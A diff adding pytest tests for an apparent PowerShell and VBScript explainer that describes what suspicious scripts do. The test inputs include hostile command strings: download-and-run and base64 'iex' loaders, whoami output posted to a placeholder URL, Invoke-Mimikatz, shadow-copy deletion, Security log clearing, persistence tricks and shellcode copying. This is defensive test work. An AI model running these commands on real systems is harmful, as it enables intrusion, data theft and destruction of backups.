@@ -202,3 +202,95 @@ def test_an_address_is_named_only_where_unread_code_may_use_it():
 def test_damaged_encoded_text_is_told_once(powershell):
     steps = powershell.explain(f"[Convert]::FromBase64String('H4sIAAAAAAAAA{'Qx7' * 41}')").steps
     assert sum("cut off or damaged" in each.text for each in steps) == 1
+
+
+PADDING = "$count = 1\n" * 30
+LOAD = "[Reflection.Assembly]::Load([Convert]::FromBase64String($b))\n"
+
+
+@pytest.mark.parametrize(
+    ("text", "said"),
+    [
+        (f"iwr {URL} -OutFile a.pdf; saps a.pdf", "Opens a.pdf, the file from step 1"),
+        ("del ([IO.Path]::GetTempPath() + '\\a.txt')", "Deletes <Temp folder>\\a.txt"),
+        ("schtasks /create /tn T /sc minute /mo 5 /tr a.exe", "which runs a.exe every 5 min"),
+        (f"$n = whoami; irm {URL} -Method Post -Body $n", f"Sends data, with the output of whoami, to {URL}"),
+        ("[IO.File]::WriteAllText('b.dat', (Get-Content a.dat))", "Writes b.dat, with data from a.dat"),
+        ("Set-Content a.txt 'Please read this note before you go on.'", 'saying "Please read this note'),
+        (f'Set-Content a.vbs \'a = "{URL}" : b = "{URL}2"\'', f"whose text names {URL} and {URL}2"),
+        ("Set-Clipboard -Value abc", "Puts abc on the clipboard"),
+        ("(New-Object Net.HttpListener).Prefixes.Add('http://+:80/')", "Serves web requests at http://+:80/"),
+        (LOAD + "[Demo.Tool]::Go('x', $y)", "Calls [Demo.Tool]::Go(x, …)"),
+        (LOAD + f"$a.Invoke($null, '{URL[::-1]}')", f"which is {URL} backwards"),
+        (
+            "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($b)))",
+            "Decodes text from base64",
+        ),
+        (f"iex ((iwr {URL}) -replace 'a' | % {{ [char]$_ }})", "that code is not in this text"),
+        ("Set-Content a.ps1 $x; iex (Get-Content a.ps1)", "that code could not be worked out"),
+        (
+            "function Invoke-Mimikatz { 1 }",
+            "Defines but does not call Invoke-Mimikatz, whose name fits the rule",
+        ),
+        (f"{PADDING}Write-Host 'The report is ready'", 'Prints "The report is ready"'),
+        ('Set s = CreateObject("WScript.Shell")\nDim a', "WScript.Shell (for starting programs)"),
+        (f'Dim a\nSet s = CreateObject("A.B")\na = "{URL}"', f"Also names {URL}"),
+        (
+            "sp 'HKCU:\\A\\Explorer\\User Shell Folders' -Name Startup -Value C:\\A",
+            "Makes C:\\A the Startup folder",
+        ),
+    ],
+)
+def test_the_point_of_a_text_is_said(text, said):
+    assert said in " ".join(told(text))
+
+
+def test_a_written_scripts_deeds_follow_its_write_once_and_name_its_file():
+    script = "Set-Content C:\\A\\b.ps1 'vssadmin delete shadows'"
+    steps = told(f"Set-Content C:\\A\\a.bat 'powershell C:\\A\\b.ps1'\n{script}")
+    assert steps[-2:] == [
+        "Writes C:\\A\\b.ps1",
+        "Holds text in b.ps1 that, if run, deletes shadow copies or backups: vssadmin delete shadows",
+    ]
+    assert " ".join(steps).count("shadow copies") == 1
+
+
+def test_a_preparation_is_told_only_if_nothing_finishes_it():
+    action = "$a = New-ScheduledTaskAction -Execute a.exe"
+    trigger = "$t = New-ScheduledTaskTrigger -Once -RepetitionInterval (New-TimeSpan -Minutes 3)"
+    assert told(action) == ["Prepares a task to run a.exe"]
+    assert told(f"{action}; {trigger}; Register-ScheduledTask -TaskName T -Action $a -Trigger $t") == [
+        "Creates a scheduled task named T, which runs a.exe, every 3 min"
+    ]
+
+
+def test_looks_at_the_host_share_a_step_only_beside_a_graver_one():
+    assert len(told("whoami; ipconfig; Get-Process")) == 3
+    assert len(told("whoami; ipconfig; Get-Process; wevtutil cl Security")) == 2
+
+
+def test_an_uncalled_helper_is_not_named_beside_what_is_done():
+    assert told("function Get-Name { 1 }; saps a.exe") == ["Starts a.exe"]
+
+
+@pytest.mark.parametrize(
+    ("text", "gist"),
+    [
+        (
+            f"irm {URL} -Method Post -Body a | Set-Content b.txt",
+            f"Sends data to {URL} and writes the reply to b.txt",
+        ),
+        ("Get-Process; iex $x", "Runs text as PowerShell code (that code could not be worked out)"),
+    ],
+)
+def test_the_summary_has_the_point_and_says_what_is_handed_on(text, gist):
+    assert gist in examined(text).gist
+
+
+@pytest.mark.parametrize(("size", "opening"), [(3, "Writes 3 bytes over code"), (300, "Puts machine code")])
+def test_a_few_bytes_are_a_patch_and_no_shellcode(size, opening):
+    declared = '[DllImport("kernel32")] public static extern int VirtualProtect();'
+    marshal = "[Runtime.InteropServices.Marshal]"
+    copied = f"{marshal}::Copy($b, 0, $p, {size}); {marshal}::GetDelegateForFunctionPointer($p, $t)"
+    steps = told(f"Add-Type -Name A -MemberDefinition '{declared}'; {copied}")
+    assert next(each for each in steps if "bytes" in each).startswith(opening)
